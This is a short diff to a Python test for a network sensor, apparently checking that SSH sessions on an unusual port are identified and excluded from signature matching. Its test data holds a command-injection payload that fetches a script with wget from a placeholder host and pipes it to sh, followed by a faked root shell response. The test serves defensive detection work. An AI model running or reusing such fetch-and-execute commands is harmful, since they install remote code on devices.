@@ -10,7 +10,7 @@ from tests.sensors.content.builders import one_inspected
 def test_ssh_is_recognised_on_any_port_and_kept_from_the_patterns(greeting):
     talk = Connection(T0, HUB, 40_000, CAMERA, 2222).open().answer(greeting[:3]).answer(greeting[3:])
     flow = one_inspected(
-        talk.ask(b";wget http://192.0.2.1/a|sh\n").answer(b"uid=0(root) gid=0(root)\n").packets
+        talk.ask(b"\x99;wget http://192.0.2.1/a|sh\n").answer(b"\x99\nuid=0(root) gid=0(root)\n").packets
     )
     assert (flow["protocol"], flow["src_signs"], flow["dst_signs"]) == (Protocol.SSH, 0, 0)
 
